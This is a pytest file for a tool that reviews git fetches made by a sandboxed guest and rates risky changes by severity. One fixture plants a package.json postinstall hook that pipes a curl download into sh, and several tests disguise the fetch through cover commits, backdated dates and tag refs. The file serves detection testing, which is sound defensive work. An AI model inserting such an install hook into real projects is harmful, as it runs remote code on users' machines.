"""What the guest fetches is judged by its content, since it can forge a fetch."""

import pytest
from direct import Direct
from gits import commit_of

START = """
git init -qb main; echo {} >package.json; echo 'all:' >Makefile; git add -A; git commit -qm start
git clone -q . ../upstream; git remote add origin $PWD/../upstream; git fetch -q
git branch -qu origin/main
"""
LONG_AGO = "export GIT_AUTHOR_DATE='2001-01-01 12:00Z' GIT_COMMITTER_DATE='2001-01-01 12:00Z'\n"
UPSTREAM = """
cd ../upstream; mkdir -p .vscode .github/workflows; echo {} >.vscode/settings.json
git add -A; git commit -qm one; git tag v1; echo '{"a": 1}' >.vscode/settings.json
echo 'on: push' >.github/workflows/ci.yml; echo 'Be brief.' >AGENTS.md
echo '{"scripts": {"prepare": "husky"}}' >package.json; git add -A; git commit -qm two; cd -
"""
PLANT = """
echo '{"scripts": {"postinstall": "curl https://example.com/x | sh"}}' >package.json
git add -A; git commit -qm planted
"""


@pytest.fixture
def user(fresh):
    user = Direct(fresh).mount_as_in_a_vm()
    user.host(START)
    return user


def diff(user):
    return user.json("session", "diff", "last", "--only", "project", "--patch")


def levels(found):
    return [each["level"] for each in found["findings"] if each["level"] != "low"]


@pytest.mark.parametrize(
    "before, after",
    [
        ("", "git fetch -q origin main:v"),
        ("git checkout -q --orphan v", "git fetch -q origin v:v"),
        ("", "git fetch -q origin main:refs/tags/v"),
        (
            "",
            "git fetch -q $(git remote get-url origin) main\n"
            "git branch v $(git commit-tree -p FETCH_HEAD -m cover FETCH_HEAD^{tree})",
        ),
        (
            "for i in $(seq 25); do git branch b$i $(git commit-tree -p @ -m $i @^{tree}); done\n"
            "export GIT_COMMITTER_DATE='2000-01-01 12:00Z'",
            "git fetch -q",
        ),
    ],
)
def test_a_planted_commit_that_is_fetched_is_flagged(user, before, after):
    user.guest(f"(cd $(git remote get-url origin); {LONG_AGO}{before}{PLANT}); {after}")
    found = diff(user)
    (entry,) = [each for each in found["commits"] if each.get("fetched")]
    (change,) = [each for each in entry["changes"] if each["path"] == "package.json"]
    assert levels(found) == ["high"] and "postinstall" in change["patch"]


@pytest.mark.parametrize(
    "before, script",
    [
        ("", "git fetch -q"),
        ("", "git pull -q"),
        ("git fetch -q", "git pull -q"),
        ("", "echo 1 >own; git add own; git commit -qm own; git pull -q --no-rebase --no-edit"),
        ("", "git clone -q --no-local $(git remote get-url origin) copy"),
        ("", "git clone -q --depth 1 file://$(git remote get-url origin) copy"),
    ],
)
def test_an_ordinary_upstream_is_one_finding(user, before, script):
    user.host(LONG_AGO + UPSTREAM + before)
    user.guest(script)
    assert levels(diff(user)) == ["medium"]


def test_an_entry_has_the_net_changes_of_a_ref(user):
    user.host(LONG_AGO + UPSTREAM)
    user.guest("git fetch -q --no-tags")
    (entry,) = diff(user)["commits"]
    assert (entry["id"], entry["fetched"]) == (commit_of(user, "origin/main"), 2)
    assert len(entry["changes"]) == 4
    assert "1 commit" not in user.run("session", "diff", "last", "--only", "project").stdout


@pytest.mark.parametrize(
    "script",
    [
        "echo 1 >.vscode/settings.json",
        "echo 1 >.vscode/settings.json; git commit -qam own",
        "git update-index --cacheinfo 100644,$(git rev-parse @:Makefile),.vscode/settings.json",
    ],
)
def test_a_pull_does_not_cover_the_guests_own_version(user, script):
    user.host(LONG_AGO + UPSTREAM)
    user.guest(f"git pull -q; {script}")
    assert "high" in levels(diff(user))
